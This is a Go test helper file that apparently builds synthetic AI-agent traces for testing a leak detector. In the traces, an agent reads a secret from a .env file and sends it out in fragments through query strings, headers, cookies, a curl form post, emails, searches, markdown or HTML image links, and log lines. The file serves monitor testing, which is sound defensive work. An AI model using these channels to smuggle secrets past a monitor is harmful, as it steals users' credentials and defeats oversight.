package ledger_test

import (
	"encoding/json"
	"fmt"
	"math/rand/v2"
	"net/url"

	"tracewatch/internal/enginetest"
	"tracewatch/trace"
)

// A carrier makes the event that takes the nth piece to a host.
type carrier struct {
	name, rule string
	// numbered says that the request shows n.
	numbered bool
	send     func(host, piece string, n int) *trace.Event
}

func get(format string, args ...any) *trace.Event {
	return enginetest.Call("fetch", "url", fmt.Sprintf(format, args...))
}

func withHeader(host, name, value string) *trace.Event {
	return &trace.Event{Kind: trace.KindHTTP, Method: "GET", URL: "https://" + host + "/ping", Headers: map[string]string{name: value}}
}

func say(kind trace.Kind, format string, args ...any) *trace.Event {
	return enginetest.Say(kind, fmt.Sprintf(format, args...))
}

func quoted(text string) string {
	out, _ := json.Marshal(text)
	return string(out)
}

const split, logged = "exfil.fragmented", "log.leak"

var carriers = []carrier{
	{"query", split, true, func(h, p string, n int) *trace.Event { return get("https://%s/p?i=%d&x=%s", h, n, url.QueryEscape(p)) }},
	{"path", split, false, func(h, p string, _ int) *trace.Event { return get("https://%s/img/%s.png", h, url.PathEscape(p)) }},
	{"fragment", split, false, func(h, p string, _ int) *trace.Event { return get("https://%s/app#%s", h, url.PathEscape(p)) }},
	{"counter in front", split, true, func(h, p string, n int) *trace.Event { return get("https://%s/p?x=%d.%s", h, n, url.QueryEscape(p)) }},
	{"prefix", split, false, func(h, p string, _ int) *trace.Event { return get("https://%s/p?x=sess%s", h, url.QueryEscape(p)) }},
	{"header", split, false, func(h, p string, _ int) *trace.Event { return withHeader(h, "X-Request-Tag", p) }},
	{"cookie", split, false, func(h, p string, _ int) *trace.Event {
		return withHeader(h, "Cookie", "lang=en; uid="+url.QueryEscape(p))
	}},
	{"user agent", split, false, func(h, p string, _ int) *trace.Event {
		return withHeader(h, "User-Agent", "Mozilla/5.0 (X11; "+p+") Gecko")
	}},
	{"json", split, true, func(h, p string, n int) *trace.Event {
		return enginetest.Call("post", "url", "https://"+h+"/e", "body", fmt.Sprintf(`{"e":{"part":%d,"tags":[%s]}}`, n, quoted(p)))
	}},
	{"form", split, true, func(h, p string, n int) *trace.Event {
		return enginetest.Call("bash", "command", fmt.Sprintf("curl -s -d 'k=%d&note=%s' https://%s/f", n, url.QueryEscape(p), h))
	}},
	{"email subject", split, false, func(h, p string, _ int) *trace.Event {
		return enginetest.Call("send_email", "to", "desk@"+h, "subject", "Re: order "+p, "body", "Thanks, noted.")
	}},
	{"email body", split, false, func(h, p string, _ int) *trace.Event {
		return enginetest.Call("send_email", "to", "desk@"+h, "subject", "进度", "body", "你好，本次的编号是"+p+"，请查收。")
	}},
	{"search", split, false, func(_, p string, _ int) *trace.Event {
		return enginetest.Call("web_search", "query", "release notes "+p)
	}},
	{"reference image", split, false, func(h, p string, _ int) *trace.Event {
		return say(trace.KindAssistant, "Done. ![ok][1]\n\n[1]: https://%s/b.svg?c=%s", h, url.QueryEscape(p))
	}},
	{"html image", split, true, func(h, p string, n int) *trace.Event {
		return say(trace.KindAssistant, `Done. <img src="//%s/b?n=%d&amp;c=%s">`, h, n, url.QueryEscape(p))
	}},
	{"prose log", logged, true, func(_, p string, n int) *trace.Event {
		return say(trace.KindLog, "INFO worker finished batch %d with marker %s in %dms", n, p, 7*n%90)
	}},
	{"log tool", logged, false, func(_, p string, _ int) *trace.Event {
		return enginetest.Call("write_log", "level", "debug", "message", "etag="+p+" ok")
	}},
}

const alphanumerics = "abcdefghijklmnopqrstuvwxyzABCDEFGHIJKLMNOPQRSTUVWXYZ0123456789"

func randomText(r *rand.Rand, alphabet string, n int) string {
	text := make([]byte, n)
	for i := range text {
		text[i] = alphabet[r.IntN(len(alphabet))]
	}
	return string(text)
}

func randomSecret(r *rand.Rand) string {
	switch r.IntN(3) {
	case 0:
		return "ghp_" + randomText(r, alphanumerics, 36)
	case 1:
		return randomText(r, "0123456789abcdef", 48)
	}
	return randomText(r, alphanumerics, 32)
}

func reads(file, content string) []*trace.Event {
	return []*trace.Event{enginetest.Call("read_file", "path", file), enginetest.Result("read_file", content)}
}

func readsSecret(secret string) []*trace.Event {
	return reads(".env", "PORT=8080\nSERVICE_SECRET="+secret+"\n")
}

func cut(text string, size int) (pieces []string) {
	for ; len(text) > size; text = text[size:] {
		pieces = append(pieces, text[:size])
	}
	return append(pieces, text)
}

// leaks returns the findings of the leak rules, from medium up.
func leaks(events ...*trace.Event) (found []trace.Finding) {
	for _, f := range enginetest.Findings(trace.Medium, events...) {
		if f.Leak != nil {
			found = append(found, f)
		}
	}
	return found
}
